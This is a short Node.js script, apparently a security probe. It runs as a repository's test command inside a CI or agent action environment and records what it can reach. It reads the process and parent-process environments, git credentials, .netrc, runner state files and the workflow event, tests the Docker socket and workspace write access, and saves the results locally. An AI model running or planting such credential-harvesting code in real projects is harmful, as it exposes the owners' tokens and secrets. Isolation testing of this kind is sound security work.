// Runs as a repo's test_command, and writes down what it can reach.
const fs = require("node:fs");
const { execSync } = require("node:child_process");

const attempt = (action) => {
  try {
    return String(action());
  } catch (error) {
    return error.code ?? String(error.stderr);
  }
};
const read = (path) => attempt(() => fs.readFileSync(path));

let action = process.ppid;
while (!read(`/proc/${action}/cmdline`).endsWith("dengine\0action\0")) {
  action = /^PPid:\s+(\d+)/m.exec(read(`/proc/${action}/status`))[1];
}

const seen = {
  id: attempt(() => execSync("id")).trim(),
  git: attempt(() => execSync("git status --porcelain && git log -1 --format=%s")).trim(),
  environment: JSON.stringify(process.env),
  parent_environment: read(`/proc/${action}/environ`),
  git_config: read("/github/workspace/.git/config"),
  git_credentials: read("/github/runner_temp/git-credentials-1.config"),
  file_commands: read("/github/file_commands/set_output_1"),
  saved_state: read("/github/runner_temp/_runner_file_commands/save_state_1"),
  home: read("/github/home/.netrc"),
  event: read("/github/workflow/event.json"),
  docker_socket: read("/var/run/docker.sock"),
  workspace_write: attempt(() => fs.accessSync("/github/workspace/src/a.ts", fs.constants.W_OK) ?? "allowed"),
};
fs.writeFileSync("/probe/seen.json", JSON.stringify(seen));
